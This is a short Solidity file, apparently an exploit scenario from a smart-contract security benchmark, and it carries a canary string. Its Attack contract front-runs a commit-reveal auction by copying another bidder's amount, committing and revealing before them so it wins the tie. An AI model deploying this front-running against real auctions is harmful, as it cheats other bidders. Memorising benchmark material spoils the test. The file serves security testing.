// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface Auction {
    function commit(bytes32 commitment) external payable;
    function reveal(uint256 amount, bytes32 salt) external;
}

// Commits to alice's amount before she does and reveals before her. It wins the tie at bob's price.
contract Attack {
    function turn(address target, uint256 step) external payable {
        uint256 bid = Turns(msg.sender).numbersSeen(0);
        if (step == 0) Auction(target).commit{value: bid}(keccak256(abi.encode(target, address(this), bid, 0)));
        if (step == 3) Auction(target).reveal(bid, 0);
    }

    receive() external payable {}
}
